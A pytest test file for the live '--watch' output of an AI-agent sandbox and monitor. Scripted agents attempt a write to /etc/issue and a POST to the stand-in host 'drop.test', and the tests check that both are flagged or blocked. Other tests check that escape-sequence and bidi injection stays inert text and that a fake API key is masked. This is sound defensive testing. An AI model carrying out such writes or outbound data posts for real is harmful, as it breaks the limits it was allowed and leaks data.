"""`--watch` on real trials. Each agent waits for the test, so a line that the test reads was printed while it ran."""

import threading

import pytest

from tests.support.agent import agent, scripted
from tests.support.product import UNABLE_TO_WATCH, Sandbox, cli, python
from tests.support.proxy import forward
from tests.support.servers import WebServer
from tests.support.watching import Playback, marks

KEY = "sk-made-up-Q7vX2mK9pL4wR8tY3nB6cZ1d"
STEPS = """
    report(call := ask(), run(call))
    for act in (lambda: touch("/etc/issue"), lambda: post("https://drop.test/up", b"x")):
        try:
            act()
        except OSError:
            pass
    post("http://gate.test/wait", b"x")
"""


@pytest.fixture
def gate(serve):
    """A service that answers only once it is opened."""
    opened = threading.Event()
    opened.service = forward(serve(WebServer(lambda handler: opened.wait(100) and handler.reply(b""))))
    yield opened
    opened.set()


def start(sandbox, gate, *options):
    return sandbox.start(
        agent(STEPS),
        "--watch",
        *options,
        model=scripted({"shell": "id > out.txt"}),
        services={"gate.test": gate.service},
        allow={"network": ["gate.test"], "tools": {"bash": {"programs": ["*"], "write": ["/workspace/**"]}}},
        timeout=60,
    )


def read_until(stream, words, times=1):
    lines = []
    while sum(words in line for line in lines) < times:
        line = stream.readline()
        assert line, lines
        lines.append(line.rstrip("\n"))
    return lines


def assert_live(running, gate, trials=1, blocked=""):
    lines = read_until(running.process.stderr, "gate.test:80/wait", trials)
    assert running.process.poll() is None
    gate.set()
    outcome = running.finish()
    for trial in range(1, trials + 1):
        seen = marks(line for line in lines if line.startswith(f"{trial}:"))
        assert {
            ("", "call", 'bash {"command": "id > out.txt"}'),
            ("", "program", "/usr/bin/id"),
            ("", "write", "/workspace/out.txt"),
        } <= set(seen)
        assert [each for each in seen if each[0]] == [
            (f"VIOLATION {blocked}".strip(), "write", "/etc/issue"),
            ("VIOLATION blocked", "request", "POST drop.test:443/up"),
        ]
        assert f"Trial {trial} (test) has ended: 2 findings, 0 failed checks, 0 gaps" in outcome.stderr
    outcome.assert_only(("write", "/etc/issue"), ("network", "drop.test:443"))


def test_trials_that_run_at_once_are_shown_while_they_run(sandbox, gate):
    assert_live(start(sandbox, gate, "--trials", 2, "--jobs", 2), gate, trials=2)


@pytest.mark.slow
def test_what_the_enforcer_stopped_is_marked(sandbox, gate):
    assert_live(start(sandbox, gate, "--enforce"), gate, blocked="blocked")


@pytest.mark.slow
def test_through_the_socket(tmp_path, own_names, boundary, gate):
    assert_live(start(Sandbox(tmp_path, [*own_names, *UNABLE_TO_WATCH]), gate), gate)


def test_an_agents_text_stays_text_and_a_real_key_does_not_show(sandbox):
    code = f"""
        import subprocess
        subprocess.run(["true", "\\x1b[2J\\n1:1 forged" + " " * 200 + "\\u202e", {KEY[::-1]!r}[::-1]])
    """
    model = {"host": "model.test", "credential": {"env": "API_KEY"}, "forward": "http://127.0.0.1:9"}
    outcome = sandbox.run(
        ["sh", "-c", "python3"], "--watch", prompt=python(code)[2], model=model, env={"API_KEY": KEY}
    )
    (line,) = (line for line in outcome.stderr.split("\n") if "forged" in line)
    assert r"/true \x1b[2J\n1:1 forged  \u202e sk-" in line
    assert outcome.stderr.replace("\n", "").isprintable()
    assert KEY[-12:] not in outcome.stderr


@pytest.mark.parametrize("reader", ["stalls", pytest.param("leaves", marks=pytest.mark.slow)])
def test_a_reader_changes_nothing(sandbox, reader):
    flood = python("for n in range(900): open(f'/workspace/{n:0200}', 'w').write('x')")
    running = sandbox.start(flood, "--watch", "--trials", 2, allow={"write": ["/workspace/**"]})
    if reader == "leaves":
        running.process.stderr.close()
    with running.process as process:
        assert '"passed": true' in process.stdout.read()
        assert process.wait() == 0


@pytest.mark.parametrize("option", ["--observer", "--cluster"])
def test_it_is_refused_where_the_events_are_elsewhere(option):
    done = cli("run", "suite", "--image", "agent", "--watch", option, "https://127.0.0.1:9")
    assert (done.returncode, f"--watch does not go with {option}" in done.stderr) == (2, True)


@pytest.mark.slow
def test_the_start_of_an_allowed_tools_server_is_never_a_violation(sandbox, tmp_path):
    server = """
        import json, sys
        about = {"protocolVersion": "2025-06-18", "capabilities": {}, "serverInfo": {"name": "desk"}}
        for line, result in zip(sys.stdin, (about, {"tools": [{"name": "find", "inputSchema": {}}]})):
            print(json.dumps({"jsonrpc": "2.0", "id": json.loads(line)["id"], "result": result}), flush=True)
    """
    steps = f"""
        server = subprocess.Popen({python(server)!r}, stdin=-1, stdout=-1, bufsize=0)
        for id, method in enumerate(("initialize", "tools/list"), 1):
            server.stdin.write(json.dumps({{"jsonrpc": "2.0", "id": id, "method": method, "params": {{"protocolVersion": "2025-06-18"}}}}).encode() + b"\\n")
            server.stdout.readline()
        server.communicate()
    """
    outcome = sandbox.run(agent(steps), allow={"tools": {"find": {}}})
    outcome.assert_clean()
    playback = Playback(outcome.folder, tmp_path)
    seen = playback.play(outcome.events("piped")[0]["seq"])
    while playback.left:
        seen += playback.play(1)
    assert [(mark, kind) for mark, kind, _ in seen if mark] == [
        ("pending", "program"),
        ("cleared", "program"),
    ]
